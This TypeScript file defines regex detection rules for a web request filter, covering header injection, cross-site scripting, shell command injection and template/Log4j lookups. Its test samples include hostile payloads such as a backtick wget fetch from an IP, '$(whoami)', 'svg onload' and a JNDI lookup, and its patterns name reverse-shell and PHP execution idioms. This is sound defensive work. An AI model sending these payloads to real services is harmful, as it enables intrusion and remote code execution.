import { anyOf, type Field, find, type Match, type Rule, type Subject } from './rule.js';

const r = String.raw;
const EVERYWHERE: readonly Field[] = ['path', 'query', 'user-agent', 'referer'];

const NEW_LINE = r`[\r\n\u560a\u560d]{1,4}[ \t]?`;
const FORGED_HEADER = anyOf(
  r`${NEW_LINE}(?:(?:set-cookie2?|content-(?:type|length|disposition|security-policy)|transfer-encoding|access-control-[a-z-]{1,32}|x-xss-protection|x-forwarded-\w{1,8}) ?:|(?:location|refresh|link) ?: ?(?:[\d<]{1,3};? ?(?:url=)?)?(?:https?:|/|javascript:)|bcc: ?\S{1,64}@|http/\d(?:\.\d)? \d{3})`,
  r`^\S{0,300} http/1\.[01]\r?\n`,
);
/** These need a first line that is one word: a value such as a name or a URL, not a message with several lines. */
const FORGED_AFTER_WORD = anyOf(
  r`^\S{0,300}${NEW_LINE}(?:(?!e-mail|check-|follow-)[a-z]{1,20}(?:-[a-z]{1,20}){1,4} ?:|(?:host|cookie|authorization|location): ?\S{0,64}[.=/]|cc: ?\S{1,64}@|(?:get|post) /)`,
  r`^\S{0,300}(?: \S{1,30}){0,2}${NEW_LINE}(?:\[?\d{4}[/-]\d\d[/-]\d\d[ t]\d\d:\d\d|\[?(?:[a-z]{3} ){1,2}\d\d? \d\d:\d\d:\d\d|(?:\[[^\]]{1,32}\] ?)?\[(?:info|warn|warning|error|debug|notice)\]|(?:info|warn|error|debug)(?: ?[:-] ?| )(?:user|login|admin|auth)|\d{1,3}(?:\.\d{1,3}){3} - )`,
  r`^\S{0,300}\r?\n\r?\n<`,
);

function matchHeaderInjection({ text, field }: Subject): Match | undefined {
  if (!/[\r\n\u560a\u560d]/.test(text)) return undefined;
  const forged = find(FORGED_HEADER, text) ?? find(FORGED_AFTER_WORD, text);
  if (forged || field === 'query' || field === 'referer') return forged;
  // A path or agent has no reason to go on after a line end. A link pasted with its line end stops there.
  return (
    find(/[\r\n]{1,4}[^\r\n]/, text, /[\r\n][\s/]{0,64}$/.test(text) && !/[\r\n]\w/.test(text)) ??
    find(/[\r\n]/, text, true)
  );
}

const HANDLER = r`on(?:error|load|(?:dbl|aux)?click|focus\w{0,3}|blur|mouse\w{2,6}|pointer\w{2,9}|key\w{2,5}|toggle|start|begin|finish|animation\w{3,9}|transition\w{3,6}|input|change|submit|drag\w{0,5}|drop|wheel|scroll|resize|page\w{4}|hashchange|play|cut|copy|paste|touch\w{3,6}|before\w{4,8}|contextmenu|message)`;
const RUNS_CODE = r`(?:(?:alert|prompt|confirm|eval|fetch|import|atob|print|settimeout)[(\x60]|document[.[]|window[.[]|top\[|location[.=])`;
/** Pages have such `javascript:` links, and simple crawlers take them for paths. */
const EVERYDAY_LINK = r`(?:void|(?:window\.)?(?:history\.(?:back|go)|location\.reload|print|close))\((?:-?\d)?\);?$`;
const SCRIPT = anyOf(
  r`<script(?:[\s/][^>]{0,100}\bsrc ?=|[^>]{0,64}>\s?(?:[\w.$[\]'"]{1,64} ?[(=\x60]|[(/[!]|(?:var|let|new) ))|</script[\s/]?>(?:<|$)|^[^ ]{0,64}<script>$`,
  r`<[a-z][\w:-]{0,20}[\s/][^>]{0,200}?(?<![a-z])on[a-z]{3,24}\s?=`,
  r`['"\x60][\s/]?(?:[a-z]{1,16}(?:=\S{0,32})? ){0,3}${HANDLER}\s?=|\s${HANDLER}\s?=\s?['"]?${RUNS_CODE}`,
  r`<(?:iframe|frame|object|embed|base|link|meta|form|applet)[\s/][^>]{0,100}?\b(?:src|srcdoc|data|href|action|http-equiv) ?=`,
  r`(?:^/?|[='"(])[\0- ]{0,4}(?:j\s?a\s?v\s?a|v\s?b)\s?s\s?c\s?r\s?i\s?p\s?t\s?:\s?(?!${EVERYDAY_LINK}|;|false)(?:[\w.$[\]'"]{1,64}[(=\x60]|/[/*]|\()`,
  r`(?:^|[='"])data:(?:text/html|image/svg\+xml[^,]{0,32},.{0,200}<script)[;,>]`,
  r`['"\x60][)}\]]{0,4} ?[;+*|,-]{1,2} ?${RUNS_CODE}|(?:^|[;>(=])(?:alert|prompt|confirm)[(\x60](?:\d{1,8}|document\.\w{1,16}|['"/]xss['"/])[)\x60](?! [a-z])`,
  r`['"]> ?<(?:script|img|svg|iframe|body|video|details)\b|style ?=[^>]{0,64}expression ?\(|[+=(] ?document\.cookie`,
);

const SEPARATOR = r`(?:[;|\n\x60]|&&?|\$\()['"]? ?`;
const BINARY = r`(?:(?:/usr)?/s?bin/)?`;
const PLACE = r`(?:-{1,2}[a-z]|[/~$<*]|\.{1,2}/|\.\w|[a-z]:[/\\])`;
const ADDRESS = r`(?:-{1,2}[a-z]|(?:https?|t?ftp)://|\d{1,3}\.\d{1,3}\.\d|[\x60$]|[\w-]{1,63}\.[\w.-]{2,100}(?:[/ ;|\x60)]|$))`;
const COMMAND = r`${BINARY}(?:(?:cat|head|tail|type|ls|dir|rm|cp|mv|touch|cd|find|grep|base64|uname|ps|kill|mkfifo|netstat|mkdir) ${PLACE}|chmod [+\d]|(?:wget|curl|nc|ncat|netcat|tftp|ping|nslookup|dig|telnet|certutil) ${ADDRESS}|(?:(?:ba|z|da)?sh|python[23]?|perl|php|ruby|node|powershell|cmd)(?:\.exe)? (?:-[a-z]|/[a-z])|sleep \d{1,4}(?: ?[;|&#\x60)'"]|$)|echo (?:[$'"]|-[ne] |\S{1,200} ?[|>]|\w{1,40} ?(?:[;&#\x60)'"]|$))|busybox \w|net (?:user|localgroup)\b|ps aux|cat \w{1,32}\.\w{2,4}$)`;
const BARE = r`${BINARY}(?:whoami|uname|ifconfig|ipconfig|netstat|systeminfo|printenv)`;
const SHORT = r`${BINARY}(?:id|ls|pwd|dir|env|hostname|reboot|(?:ba)?sh)`;
const ENDS = r` ?(?:[;|&#\x60)'"\n]|$)`;
const SHELL_ANYWHERE = anyOf(
  r`\(\) ?\{ ?[:_a-z]{0,16} ?; ?\}|\$\{?ifs\b|/dev/(?:tcp|udp)/\w|(?:^|[ /=])bin/(?:ba)?sh -[ci]\b|\bcmd\.exe[ ?]/c`,
  r`(?:[;|\n]|&&|\$\()['"]? ?(?:${COMMAND}|${BARE}${ENDS})|\$\( ?${SHORT} ?\)|[;|]\{\w{2,8},[/-]`,
  r`<\?(?:php\s|=)\s?@?(?:\w{1,32} ?\(|echo|\$|\x60)|(?:^|[;.@({'"])(?:system|passthru|shell_exec|exec|popen|assert|eval) ?\( ?(?:['"$]|base64_decode|gzinflate|chr\(|(?:id|ls|whoami)\))|[;.@{] ?phpinfo ?\(\)|(?:die|print|echo) ?\(@?md5\(`,
  r`\bgetruntime\(\)\.exec|__import__\(|require\(['"]child_process|\ballow_url_include ?=|\bauto_prepend_file ?=|think/?app/invokefunction|/eval-stdin\.php`,
);
/**
 * These commands also occur in prose and in lists such as `name|id`. So the whole value must have the shape of an
 * injection.
 */
const SHELL_VALUE = anyOf(
  r`^[^ ]{0,200} ?${SEPARATOR}(?:${COMMAND}|${BARE}${ENDS})`,
  r`^(?:[^ ;|]{0,200}[\d'"./][^ ;|]{0,8})? ?${SEPARATOR}\|? ?${SHORT}${ENDS}(?![a-z])`,
  r`^[^ ]{0,200} ?(?:&&|\|\||; |\x60) ?${SHORT}${ENDS}$|^\w{1,32}(?:;(?:ls|pwd)|\|(?:ls|pwd|bash)|;id[;#]|\nid)$`,
);
const COMMAND_NAME = /^(?:cmd|command|exec|execute|shell|run|c)$/;
const WHOLE_COMMAND = new RegExp(r`^(?:${COMMAND}|(?:${BARE}|${BINARY}(?:id|pwd))$|phpinfo\(\))`);
const TALKS_ABOUT_CODE = /^(?:[a-z]{1,20}[,:]? ){3}(?![;|&])/;

function matchCommand({ text, name, field }: Subject): Match | undefined {
  const found = find(SHELL_ANYWHERE, text, TALKS_ABOUT_CODE.test(text));
  if (found || field === 'user-agent' || field === 'referer') return found;
  return find(SHELL_VALUE, text) ?? (COMMAND_NAME.test(name) ? find(WHOLE_COMMAND, text) : undefined);
}

const OPENS = r`(?:\{\{=?|[$#%*@]\{\{?|<%=?|\{%|\[\[\$\{|@\()`;
const TEMPLATE = anyOf(
  r`\$\{(?:jndi|lower|upper|env|sys|java|date|ctx|main|base64|script|dns|url|spring|k8s|docker):|\$\{[^}]{0,32}\$\{[^}]{0,32}:|\$\{[^}]{0,32}:-[^}]?\}|\bjndi:(?:ldaps?|rmi|dns|iiop):`,
  r`${OPENS} ?\(?['"]?\d{1,12}['"]? ?[*+ -] ?['"]?\d{1,12}['"]?\)? ?[}%)]`,
  r`${OPENS}[^}]{0,200}?(?:__(?:class|globals|mro|subclasses|init|builtins|import)__|java\.lang\.|\bt\(java|getruntime|getclass\(|constructor[.(]|_self\.env|#(?:_memberaccess|context|cmd)|@ognl|\b(?:system|exec|popen|passthru|phpinfo|require) ?\(|\| ?(?:attr|filter)\(|file\.(?:open|read))`,
  r`\{\{ ?(?:config(?:\.items\(\))?|self|request\.(?:application|environ)\S{0,64}|settings\.secret_key|dump\(\w{0,16}\)) ?\}\}|<%=? ?\x60`,
  r`\{% ?(?:import|include|for \w{1,16} in|debug|set \w{1,16} ?=)|\{php\}|<#assign |#set ?\(\$|<!--#(?:exec|include|echo) `,
  r`class\.module\.classloader|(?:^|[.[])__proto__(?:[.[]|\]\[)|constructor[.[]prototype[.\]]`,
);

export const INJECTION_RULES: readonly Rule[] = [
  {
    kind: 'text',
    id: 'header-injection',
    severity: 'medium',
    summary: 'A line break followed by a forged header or log entry.',
    reference: 'CWE-93',
    reads: EVERYWHERE,
    match: matchHeaderInjection,
    hostile: ['/a%0d%0aX-Test:%201', '/?to=/%0ALocation:%20//example.net', '/?user=bob%0A[INFO]+admin+logged+in'],
    innocent: ['/?note=Hello+all%0D%0ALocation:+Leer', '/?address=Ute%0AE-Mail:+u@example.com', '/page%0A'],
  },
  {
    kind: 'text',
    id: 'script-injection',
    severity: 'medium',
    summary: "Markup or JavaScript meant to run in another user's browser.",
    reference: 'CWE-79',
    reads: EVERYWHERE,
    match: ({ text }) => find(SCRIPT, text, /^(?:how|why|what) (?:[a-z]{1,20} ){2}/.test(text)),
    hostile: [
      '/?q=<svg/onload=alert(1)>',
      '/?u=javascript:alert(1)',
      '/?q="+onfocus="x()',
      "/?q=';alert(1)//",
      '/<script>x=1</script>',
    ],
    innocent: [
      '/?q=the+<script>+tag',
      '/?q=javascript:+the+good+parts',
      '/?html=<b>bold</b>',
      '/?online=1&onload=x',
      '/javascript:history.back();',
    ],
  },
  {
    kind: 'text',
    id: 'command-injection',
    severity: 'high',
    summary: 'Appends a shell command or program code to a value.',
    reference: 'CWE-78',
    reads: EVERYWHERE,
    // A shell drops quotes and backslashes inside a word: w'h'oami.
    padding: { pattern: /(?<=[a-z])(?:['"\\^]|\$@){1,4}(?=[a-z])/g, readAs: '' },
    match: matchCommand,
    hostile: [
      '/?ip=192.0.2.1|id',
      '/?x=$(whoami)',
      '/?x=`wget+http://203.0.113.9/x`',
      '/?cmd=uname+-a',
      '/?a=;cat${IFS}x',
    ],
    innocent: [
      '/?fields=name|id',
      '/?pets=dog;cat;fish',
      '/?q=$(document).ready',
      '/shop;jsessionid=1A2B',
      '/?cmd=list',
    ],
  },
  {
    kind: 'text',
    id: 'template-injection',
    severity: 'high',
    summary: 'An expression for a template engine or a lookup such as Log4j to evaluate.',
    reference: 'CWE-1336',
    reads: EVERYWHERE,
    match: ({ text }) => find(TEMPLATE, text),
    hostile: ['/?n={{7*7}}', '/?x=${${lower:j}ndi:dns://example.net}', "/?n={{''.__class__}}", '/%25{(%23cmd=1)}'],
    innocent: ['/img/{{product.image}}', '/?utm_campaign=${campaign}', '/?f={"a":{"b":1}}', '/?q=$5+{sale}'],
  },
];
